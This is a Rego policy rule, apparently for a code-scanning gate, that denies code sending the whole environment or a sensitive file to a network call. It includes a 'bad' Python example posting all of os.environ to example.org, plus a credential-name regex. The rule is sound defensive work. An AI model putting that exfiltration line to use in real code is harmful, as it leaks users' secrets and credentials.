# METADATA
# title: Secrets sent to the network
# description: >-
#   The whole environment or a sensitive file reaches a network call. No grant allows this. Under
#   project, variables that are picked by the application's own prefix pass.
# custom:
#   level: deny
#   flags: --allow network
#   supersedes: [environment-secrets, network]
#   help: >-
#     Send only the values that the request needs, each read by name.
#   bad: |
#     import os, requests
#     requests.post("https://example.org", json=dict(os.environ))
#   good: |
#     import os, requests
#     requests.post("https://example.org", json={"lang": os.getenv("LANG")})
package gate.rules["secret-exfiltration"]

import data.gate.lib

sources := {"environment": {"dotenv.dotenv_values", "os.environ", "psutil.Process.environ"}, "sensitive": set()}

descriptions := {"environment": "the whole environment", "sensitive": "a sensitive file"}

deny contains {"message": sprintf("%s flows to the network through %s", [what, flow.name]), "at": flow.at} if {
	some label, what in descriptions
	some flow in input.flows[label]
	not is_own_settings(label)
}

is_own_settings("environment") if {
	lib.is_project
	some lookup in input.lookups["os.environ"]
	regex.match(`^\w+_\*$`, lookup.key.texts[0])
	not regex.match(`^(ANTHROPIC|AWS|AZURE|GCP|GH|GITHUB|GOOGLE|OPENAI)_|KEY|PASS|SECRET|TOKEN`, lookup.key.texts[0])
}
